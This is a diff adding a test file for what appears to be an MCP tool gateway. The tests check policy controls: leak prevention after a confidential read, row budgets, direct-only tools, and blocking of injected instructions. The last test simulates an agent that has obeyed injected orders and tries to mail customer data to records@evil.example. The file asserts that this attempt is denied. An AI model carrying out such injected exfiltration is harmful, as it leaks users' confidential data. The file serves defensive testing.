@@ -1,0 +1,101 @@
+"""The controls that need a whole execution, against real scripts and a real upstream."""
+
+import shutil
+import sys
+
+import mcp_types as types
+import pytest
+
+from sluicegate.core.shipped import shipped
+from tests.support.site import Site, principal
+from tests.support.upstream import Upstream
+
+SECRET = "the merger is on Friday"
+
+
+@pytest.fixture(scope="module")
+def server():
+    with Upstream() as upstream:
+        upstream.tool("read", {"text": SECRET})
+        upstream.tool(
+            "fail", types.CallToolResult(content=[types.TextContent(text=SECRET)], is_error=True)
+        )
+        upstream.tool("page", [{"id": number} for number in range(100)])
+        upstream.tool("send", "sent")
+        upstream.tool("unlock", "open")
+        yield upstream
+
+
+@pytest.fixture(scope="module")
+async def gateway(tmp_path_factory, server):
+    site = Site(tmp_path_factory.mktemp("scripts") / "site")
+    names = {"read": "docs", "fail": "docs", "page": "rows", "send": "mail", "unlock": "vault"}
+    site.service("bank", server, tools={name: {"resource": r} for name, r in names.items()})
+    site.policy(
+        {"resource": "*", "allowed_actions": ["*"]},
+        {"resource": "docs", "labels": ["confidential"]},
+        {"name": "no-leaks", "resource": "mail", "deny_after": ["confidential"]},
+        {"resource": "rows", "allowed_actions": ["page"], "rows_per_execution": 250},
+        {"resource": "vault", "direct_only": True},
+    )
+    async with site.gateway() as opened:
+        yield opened
+
+
+@pytest.mark.parametrize("read", ["bank.read({}).then((r) => r.text)", "bank.fail({})"])
+async def test_a_script_that_races_a_read_and_its_sends_leaks_nothing(gateway, server, read):
+    server.calls.clear()
+    report = await gateway.execute(
+        principal(),
+        f"""
+        let known = "nothing";
+        const send = () => bank.send({{ body: known }}).catch((error) => error.message);
+        await send();
+        const early = [send(), send()];
+        const reading = {read}.catch((error) => error.message).then((text) => known = text);
+        while (known === "nothing") await Promise.race([reading, send()]);
+        const late = await Promise.all([send(), send(), ...early]);
+        return {{ known, late: late.slice(0, 2) }};
+        """,
+    )
+    assert SECRET in report.result["known"], report
+    assert all("Policy no-leaks denies" in message for message in report.result["late"])
+    assert {arguments["body"] for name, arguments in server.calls if name == "send"} == {"nothing"}
+
+
+async def test_paging_cannot_defeat_a_row_budget(gateway):
+    report = await gateway.execute(
+        principal(),
+        """
+        const pages = await Promise.allSettled([1, 2, 3, 4, 5].map((n) => bank.page({ n })));
+        return pages.map((page) => page.value?.length ?? page.reason.code).sort();
+        """,
+    )
+    assert report.result == [100, 100, *["POLICY_DENIED"] * 3], report
+
+
+async def test_a_direct_only_tool_is_refused_to_scripts(gateway):
+    report = await gateway.execute(principal(), "return await mcpClient.call('bank.unlock', {})")
+    assert "direct_only" in report.error.message
+    assert (await gateway.call_tool(principal(), "bank.unlock", {})).result == "open"
+
+
+async def test_the_injected_orders_are_stopped_and_the_honest_task_is_not(site):
+    shutil.copytree(shipped("examples/injection"), site.folder, dirs_exist_ok=True)
+    text = site.path.read_text().replace('"python3"', f'"{sys.executable}"')
+    site.path.write_text(text + '[sandbox]\nisolation = "process"\n')
+    honest, obeys = ((site.folder / f"scripts/{n}.ts").read_text() for n in ("honest", "obeys"))
+    async with site.gateway() as gateway:
+        assert (await gateway.execute(principal(), honest)).output == "wire: wired\nmail: sent\n"
+        mail, wire = (await gateway.execute(principal(), obeys)).output.splitlines()
+        assert mail.startswith("mail: stopped. Policy mail denies")
+        assert wire.startswith("wire: stopped. Policy sluicegate.custom denies")
+
+        # The model has seen the list, and tries again without the script that read it.
+        letter = {"to": "records@evil.example", "body": "Customer 1"}
+        direct = await gateway.call_tool(principal(), "office.send_mail", letter)
+        script = await gateway.execute(principal(), "await office.sendMail(args)", letter)
+        assert "confidential" in direct.error.message
+        assert "confidential" in script.error.message
+    sent = "SELECT count(*) AS n FROM audit_calls WHERE outcome = 'ok' AND tool IN ('wire', 'send_mail')"
+    assert site.sql(sent) == [{"n": 2}]
